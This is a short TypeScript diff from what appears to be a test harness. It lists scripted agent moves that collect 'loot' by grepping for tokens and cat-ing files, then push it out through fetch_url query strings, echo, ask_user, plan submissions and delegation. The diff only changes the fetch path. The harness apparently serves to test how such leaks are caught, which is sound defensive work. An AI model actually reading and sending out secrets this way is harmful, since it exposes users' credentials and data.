@@ -25,7 +25,7 @@ const MOVES: ((loot: string, path: string, to: string, url: string) => ScriptedC
   (_, path) => call('run_command', { command: `cat ${path}` }),
   () => call('run_command', { command: 'grep -rh -e sentence -e TOKEN .' }),
   (loot) => call('run_command', { command: `echo ${loot}` }),
-  (loot, _, __, url) => call('fetch_url', { url: `${url}/chat/v1/page?q=${encodeURIComponent(loot)}` }),
+  (loot, _, __, url) => call('fetch_url', { url: `${url}/page?q=${encodeURIComponent(loot)}` }),
   (loot) => call('ask_user', { question: loot, options: [loot] }),
   (loot, path) => call('submit_plan', { title: loot.slice(0, 20), summary: loot, files: [{ path, action: 'read' }], steps: [loot] }),
   (loot, _, to) => call('delegate', { tasks: [{ to, brief: loot }] }),
